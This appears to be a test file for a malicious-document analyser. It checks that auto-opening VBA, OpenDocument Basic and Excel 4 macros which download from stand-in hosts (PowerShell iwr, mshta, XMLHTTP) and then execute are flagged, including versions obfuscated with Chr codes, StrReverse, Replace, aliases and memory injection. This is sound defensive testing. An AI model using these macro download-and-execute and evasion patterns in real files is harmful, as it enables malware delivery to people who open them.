import { describe, expect, it } from "vitest";
import { analyse } from "../../support/analyse.ts";
import {
  biff,
  compound,
  flatOdf,
  join,
  names,
  odf,
  odfContent,
  ooxml,
  relationships,
  sheet,
  sized,
  u16,
  u32,
  wide,
  xlsm,
} from "./samples.ts";

const sub = (name, ...lines) => `Sub ${name}()\n${lines.join("\n")}\nEnd Sub\n`;
const FETCH = 'Set h = CreateObject("MSXML2.XMLHTTP"): h.Open "GET", "https://files.example.test/a"';
const RUN = 'Shell "never-run.exe"';
const codes = (text) => [...text].map((letter) => `Chr$(${letter.charCodeAt(0) - 3} + 3)`).join(" & _\n ");
const macroNames = (report) => names(report).filter((name) => name.startsWith("Macro."));

describe("VBA macros", () => {
  it("calls a message on opening a note, and nothing more", async () => {
    const report = await analyse(xlsm({ ThisWorkbook: sub("Workbook_Open", 'MsgBox "hello 68656c6c6f" & Chr(13)') }));
    expect(report.findings).toMatchObject([{ name: "Macro.AutoOpen", level: 20, evidence: "Workbook_Open" }]);
    expect(report).toMatchObject({ verdict: "undetected", tags: expect.arrayContaining(["macros", "auto-open"]) });
  });

  it.each([
    ["plainly", { A: sub("Auto_Open", FETCH, RUN) }],
    ["in lower case, on closing", { A: sub("Document_Close", FETCH, RUN).toLowerCase() }],
    [
      "across modules",
      { A: sub("AutoOpen", "Call B.Fetch", 'Application.Run "Start"'), B: sub("Fetch", FETCH), C: sub("Start", RUN) },
    ],
    [
      "through an alias",
      {
        A: `Private Declare PtrSafe Function Tidy Lib "urlmon" Alias "URLDownloadToFileA" ()\n${sub("AutoOpen", "Tidy 0", RUN)}`,
      },
    ],
    [
      "through PowerShell",
      { A: sub("AutoOpen", 'CreateObject("WScript.Shell").Run "powershell iwr https://example.test/a"') },
    ],
    ["through Chr", { A: sub("AutoOpen", `Set h = CreateObject(${codes("Microsoft.XMLHTTP")})`, RUN) }],
    ["through StrReverse", { A: sub("AutoOpen", FETCH, 'CreateObject(VBA.StrReverse("llehS.tpircSW")).Run "a"') }],
    ["through Replace", { A: sub("AutoOpen", 'Set h = CreateObject(Replace("MSXML2.XM#LHT#TP", "#", ""))', RUN) }],
    [
      "through variables",
      {
        A: sub("AutoOpen", 'a = "MSXML2.XM"', "a = a + REST", "Set h = CreateObject(a)", RUN),
        B: 'Public Const REST As String = "LHTTP"',
      },
    ],
  ])("calls running by itself, downloading and executing malicious: %s", async (_, modules) => {
    const report = await analyse(xlsm(modules));
    expect(report.verdict).toBe("malicious");
    expect(names(report).filter((name) => name === "Macro.AutoDownloadExecute")).toHaveLength(1);
  });

  it.each([
    [
      "words in comments and messages",
      sub("Other", `' ${FETCH}`, `Rem ${RUN}`, 'MsgBox "Shell station"'),
      "undetected",
      [],
    ],
    ["a download alone", sub("Auto_Open", FETCH), "undetected", ["Macro.AutoOpen"]],
    ["a button that starts a program", sub("Button_Click", RUN), "undetected", ["Macro.Execute"]],
    [
      "a download that opening does not reach",
      sub("Auto_Open", "Beep") + sub("Update", FETCH, RUN),
      "suspicious",
      ["Macro.DownloadExecute", "Macro.AutoOpen"],
    ],
    ["a program on opening", sub("AutoOpen", RUN), "suspicious", ["Macro.AutoExecute", "Macro.AutoOpen"]],
    [
      "a command on opening",
      sub("AutoOpen", 'Shell "cmd /c echo"'),
      "suspicious",
      ["Macro.AutoCommand", "Macro.AutoOpen"],
    ],
    [
      "a dropped script",
      sub("AutoOpen", 'Open "a.vbs" For Output As #1', RUN),
      "suspicious",
      ["Macro.AutoDropExecute", "Macro.AutoOpen"],
    ],
    [
      "a disguised command",
      sub("AutoOpen", 'Shell "power" & "shell echo"'),
      "malicious",
      ["Macro.AutoHiddenCommand", "Macro.AutoOpen"],
    ],
    ["a disguise alone", sub("Other", 'a = "WScr" & "ipt.Shell"'), "suspicious", ["Macro.Disguised"]],
    [
      "code in memory",
      sub("AutoOpen", "VirtualAlloc 0", "CreateThread 0"),
      "malicious",
      ["Macro.AutoInject", "Macro.AutoOpen"],
    ],
    ["a string that doubles for ever", sub("Other", 'a = "x"', "a = a & a\n".repeat(500)), "incomplete", []],
  ])("weighs %s", async (_, code, verdict, expected) => {
    const report = await analyse(xlsm({ A: code }));
    expect([report.verdict, macroNames(report)]).toEqual([verdict, expected]);
  });

  it("names the module, and lists a link that is built in pieces", async () => {
    const report = await analyse(xlsm({ A: sub("AutoOpen", FETCH.replace("files.", 'fi" & "les.'), RUN) }));
    expect(report.findings[0].path).toBe("xl/vbaProject.bin > A.bas");
    const module = report.children
      .find(({ name }) => name.endsWith(".bin"))
      .children.find(({ type }) => type === "vba");
    expect(module.indicators.urls).toContain("https://files.example.test/a");
  });
});

describe("OpenDocument macros", () => {
  const code = sub("Main", FETCH, RUN);
  const scripts = (event, inside = "") =>
    `<office:scripts>${inside}<office:event-listeners><script:event-listener script:event-name="${event}" xlink:href="vnd.sun.star.script:Standard.A.Main?language=Basic"/></office:event-listeners></office:scripts>`;
  const packaged = (event) =>
    odf({
      "content.xml": odfContent(scripts(event)),
      "Basic/Standard/A.xml": `<script:module script:name="A">${code}</script:module>`,
    });
  const flat = (event) =>
    flatOdf(scripts(event, `<ooo:module ooo:name="A"><ooo:source-code>${code}</ooo:source-code></ooo:module>`));

  it.each([
    ["zipped", packaged],
    ["flat", flat],
  ])("follows the event that is bound to opening: %s", async (_, build) => {
    const report = await analyse(build("dom:load"));
    expect(report).toMatchObject({ verdict: "malicious", tags: expect.arrayContaining(["macros", "auto-open"]) });
    expect(report.children).toContainEqual(expect.objectContaining({ name: "A.bas", source: code }));
    expect(macroNames(await analyse(build("office:print")))).toEqual(["Macro.DownloadExecute"]);
  });
});

describe("Excel 4 macros", () => {
  const COMMAND = "mshta https://example.test/a";
  const EXEC = join("\x42\x01", u16(110));

  function xls(text, { hidden = 0, kind = 0x40 } = {}) {
    const tokens = join(
      "\x1e",
      u16(text.charCodeAt(0)),
      "\x41",
      u16(111),
      [0x17, text.length - 1, 0],
      text.slice(1),
      "\x08",
      EXEC,
    );
    const name = biff(0x18, u16(0x20), "\0\x01", Buffer.alloc(10), "\0\x01");
    const globals = sheet(5, biff(0x85, u32(0), [hidden, kind === 0x40 ? 1 : 0, 1, 0], "M"), name);
    return compound({ Workbook: join(globals, sheet(kind, biff(6, Buffer.alloc(20), u16(tokens.length), tokens))) });
  }

  const xml = ooxml({
    "xl/_rels/workbook.xml.rels": relationships("xlMacrosheet", "odd/name.xml", "Internal"),
    "xl/workbook.xml": '<workbook><definedName name="_xlnm.Auto_Open">M!A1</definedName></workbook>',
    "xl/odd/name.xml": `<xm:macrosheet><c><f>EXEC("${COMMAND}")</f></c></xm:macrosheet>`,
  });
  const record = (type, ...data) => join([type, join(...data).length], ...data);
  const binary = ooxml({
    "xl/workbook.bin": record(39, Buffer.alloc(9), u32(9), wide("Auto_Open")),
    "xl/macrosheets/sheet1.bin": record(
      10,
      Buffer.alloc(11),
      sized(join("\x17", u16(COMMAND.length), wide(COMMAND), EXEC)),
    ),
  });

  it.each([
    ["xls", xls(COMMAND), `=EXEC(CHAR(109)&"${COMMAND.slice(1)}")`],
    ["xlsm", xml, `=EXEC("${COMMAND}")`],
    ["xlsb", binary, `=EXEC("${COMMAND}")`],
  ])("reads and judges the formulas of %s", async (_, bytes, source) => {
    const report = await analyse(bytes);
    expect(report).toMatchObject({ source, unscanned: [], tags: expect.arrayContaining(["macros", "auto-open"]) });
    expect(macroNames(report)).toEqual(["Macro.AutoDownloadExecute", "Macro.AutoOpen"]);
  });

  it("points out a hidden sheet that runs on opening", async () => {
    expect(names(await analyse(xls("notepad", { hidden: 2 })))).toContain("Macro.HiddenSheet");
  });

  it("does not pass a macro file that is too old to read", async () => {
    expect((await analyse(join(biff(0x409, u16(0, 0x40, 0)), biff(10)))).verdict).toBe("incomplete");
  });

  it("does not take a worksheet for a macro sheet", async () => {
    expect((await analyse(xls("notepad", { kind: 0x10 }))).tags).not.toContain("macros");
  });
});
